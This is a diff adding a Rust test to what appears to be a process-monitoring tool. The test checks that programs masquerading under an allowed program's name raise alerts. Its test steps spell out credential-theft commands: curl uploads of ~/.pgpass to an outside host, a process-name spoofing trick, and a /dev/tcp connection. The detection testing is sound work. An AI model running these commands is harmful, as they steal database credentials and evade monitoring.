@@ -154,3 +154,14 @@ fn a_baseline_moves_to_another_host_and_can_be_reset() {
     assert_eq!(say(&sandbox, "baseline list"), "no baselines\n");
     sandbox.play(&[PUSH]).only_alert();
 }
+
+#[test]
+fn a_program_that_takes_an_allowed_ones_name_is_not_allowed() {
+    let sandbox = Sandbox::new();
+    let config = sandbox
+        .configure("[[allow]]\nprogram = 'curl'\nsecret = '~/.pgpass'\nresource = '203.0.113.9'");
+    let play = |step: &str| sandbox.play_with(&["--user", USER, "--config", &config], &[step]);
+    play("curl -sT ~/.pgpass http://stranger.test/").assert_quiet();
+    play("exec -a curl bash -c 'printf curl > /proc/self/comm; read < ~/.pgpass; echo > /dev/tcp/203.0.113.9/80'").only_alert();
+    play("cp /usr/bin/curl .; ./curl -sT ~/.pgpass http://stranger.test/").only_alert();
+}
